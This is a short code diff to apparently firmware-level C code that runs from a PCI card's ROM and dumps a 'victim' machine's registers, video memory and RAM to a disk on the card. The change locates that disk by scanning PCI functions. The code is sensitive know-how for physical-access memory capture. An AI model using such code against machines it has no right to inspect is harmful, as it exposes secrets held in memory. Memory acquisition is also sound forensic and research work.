@@ -57,14 +57,20 @@ static bool send_ram(const struct job *job)
     return send(MULTIBOOT_BASE, (uintptr_t)job->displaced, multiboot_end - multiboot_start);
 }
 
+/* The victim's disks look just like ours, but ours is function 0 of the card with the ROM. */
+static uint16_t find_disk(void)
+{
+    for (int function = pci_next(PCI_NONE); function != PCI_NONE; function = pci_next(function))
+        if ((function & FUNCTION_BITS) == CARRIER_FUNCTION &&
+            pci_read32(function, PCI_VENDOR) == (CARRIER_DEVICE << 16 | CARRIER_VENDOR))
+            return function & ~FUNCTION_BITS;
+    return HOST_BRIDGE;
+}
+
 void scrape(const struct job *job)
 {
-    /* The firmware names the ROM's function in AX. The disk is function 0 of the same card, and
-     * is not searched for: the victim's disks look just like it. */
-    uint16_t disk = job->registers[0] & ~FUNCTION_BITS;
-
     serial_start();
-    if (!disk_start(disk))
+    if (!disk_start(find_disk()))
         serial_write("\nscraper: failed to find the disk\n");
     else if (!send_registers(job) || !send_video(job) || !send_ram(job))
         serial_write("\nscraper: failed to write the image; is the disk full?\n");
